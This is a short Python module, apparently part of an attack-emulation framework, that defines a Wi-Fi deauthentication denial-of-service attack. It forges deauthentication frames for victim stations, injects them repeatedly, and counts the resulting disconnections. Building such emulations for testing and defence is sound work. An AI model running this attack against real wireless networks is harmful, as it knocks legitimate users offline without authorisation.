"""Keep stations off their access point."""

from attacks.effects import caused, starved
from attacks.frames import deauthentication
from attacks.interface import (
    RADIO_DISTANCE_M,
    Attack,
    Device,
    Distance,
    Effect,
    Foothold,
    Observations,
    Rate,
)


class Deauthenticate(Attack):
    """Forge deauthentications. Stations ignore them when management frames are protected."""

    label = "dos"
    technique = "T1695.003"
    needs_radio = needs_access_point = True

    rate: Rate = 10
    distance_m: Distance = RADIO_DISTANCE_M

    @staticmethod
    def can_target(device: Device) -> bool:
        return device.wireless

    async def run(self, foothold: Foothold) -> None:
        frames = [
            deauthentication(foothold.station(victim), foothold.bssid(victim))
            for victim in foothold.victims
        ]
        async for count in foothold.ticks(self.rate):
            foothold.inject(frames[count % len(frames)])

    def effect(self, seen: Observations) -> Effect:
        kicks = len(caused(seen, "left"))
        succeeded, summary, figures = starved(seen)
        summary = f"it put the victims off their access point {kicks} times, and {summary}"
        return Effect(succeeded and kicks > 0, summary, figures | {"disconnections": kicks})
